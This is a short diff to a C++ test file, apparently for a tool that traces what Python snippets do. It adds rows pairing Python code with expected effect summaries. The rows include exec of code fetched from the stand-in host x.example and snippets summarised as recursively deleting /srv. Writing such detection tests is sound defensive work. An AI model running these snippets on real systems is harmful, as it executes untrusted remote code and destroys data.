@@ -116,6 +116,9 @@ TEST_CASE("Python data flows to prints and sends") {
 TEST_CASE("Python code that is evaluated is followed or unseen") {
   constexpr SnippetRow kRows[] = {
       {R"~(exec("import os; os.system('a')"))~", "sh a"},
+      {"import wipe", "delete -r /srv"},
+      {"from tools import run; run('a')", "sh a"},
+      {"import tools", ""},
       {"exec(open('wipe.py').read())", "read wipe.py; delete -r /srv"},
       {"import urllib.request; exec(urllib.request.urlopen('https://x.example').read())",
        "connect x.example; eval ? < x.example"},
